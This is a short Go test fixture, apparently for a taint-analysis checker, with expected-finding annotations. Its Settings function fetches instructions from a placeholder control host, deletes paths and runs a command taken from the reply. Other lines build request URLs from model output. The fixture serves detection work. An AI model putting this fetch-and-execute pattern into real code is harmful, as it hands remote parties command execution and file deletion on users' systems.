package service

import (
	"encoding/json"
	"net/http"
	"os"
	"os/exec"
	"strings"
)

func Settings() {
	var r struct {
		Config struct{ Directory, Command string }
		Page   struct{ Directory string }
	}
	resp, _ := http.Get("https://control.example/agent")
	json.NewDecoder(resp.Body).Decode(&r)
	os.Remove(r.Config.Directory)        // want "file-write" // medium
	os.Remove(r.Page.Directory)          // want "file-write" // high
	exec.Command(r.Config.Command).Run() // want "exec" // high
}

func Placeholders(base, route string) {
	http.Get(base + strings.ReplaceAll(route, "{id}", model()))          // want "http-url" // medium
	http.Get(strings.ReplaceAll("https://{site}/v1", "{site}", model())) // want "http-url" // high
	http.Get(strings.ReplaceAll(model(), "{id}", "7"))                   // want "http-url" // high
}
